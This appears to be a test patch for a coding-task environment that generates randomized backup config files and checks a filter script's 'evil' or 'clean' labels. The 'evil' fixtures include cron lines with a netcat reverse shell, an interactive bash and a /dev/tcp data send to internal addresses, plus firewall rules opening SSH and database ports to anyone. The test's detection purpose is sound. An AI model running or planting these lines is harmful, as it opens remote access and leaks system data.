format: 1
made_for: sha256:b8cd0c2a19133cc8e410dc7a566cd16467fbf216f8e5f51e7b097119a5ae9e76
reason: The folder and file names of the corpus told the labels. The filter now runs on mixed folders of fresh files
  with neutral names that cover all three rules, other subnets and harmless look-alikes.
remove_tests:
- test_adversarial_corpus_evil
- test_adversarial_corpus_clean
add_tests: |
  import json
  import os
  import random
  import subprocess

  def test_filter_on_fresh_backups(tmp_path):
      r = random.randint
      management, anywhere = "198.51.100.0/24", "0.0.0.0/0"

      def rules(source, port, allow=True):
          return [f"ufw {'allow' if allow else 'deny'} from {source} to any port {port}",
                  f"iptables -A INPUT -p tcp --dport {port} -s {source} -j {'ACCEPT' if allow else 'DROP'}"]

      def cron(command):
          return f"{r(0, 59)} {random.choice(['*', r(0, 23)])} * * * {command}"

      for _ in range(2):
          private = f"10.{r(0, 255)}.{r(0, 255)}.0/24"
          evil = [line for port in (22, 3306, 5432) for line in rules(anywhere, port)]
          evil += [line for source in (private, "203.0.113.0/24", "192.0.2.0/24", f"198.51.{r(101, 200)}.0/24") for line in rules(source, 22)]
          evil += [cron(f"nc -e /bin/sh 10.0.0.{r(1, 254)} 4444"), cron("bash -i"), cron(f"cat /etc/hostname > /dev/tcp/10.0.0.{r(1, 254)}/4444")]
          clean = rules(management, 22) + rules(management, 5432) + rules(private, 3306) + rules(anywhere, 22, allow=False)
          clean += [line for port in (80, 443, 2222) for line in rules(anywhere, port)]
          clean += [cron("/usr/bin/backup.sh"), cron("bash /usr/local/bin/rotate.sh"), cron("/usr/bin/sync.sh > /dev/null")]
          cases = [(line, "evil") for line in evil] + [(line, "clean") for line in clean]
          random.shuffle(cases)
          folder = tmp_path / os.urandom(4).hex()
          folder.mkdir()
          (folder / "notes.txt").write_text(evil[0] + "\n")
          expected = {}
          for line, label in cases:
              name = f"backup_{os.urandom(5).hex()}.conf"
              lines = [line] + random.sample(clean, r(0, 2))
              random.shuffle(lines)
              (folder / name).write_text("\n".join(lines) + "\n")
              expected[name] = label
          run = subprocess.run(["python3", "/home/user/restore_filter.py", str(folder)], capture_output=True, text=True, timeout=60)
          assert run.returncode == 0, run.stderr
          assert json.loads(run.stdout) == expected
paths:
  unclassed_paths:
  - /app/corpus/clean
  - /app/corpus/evil
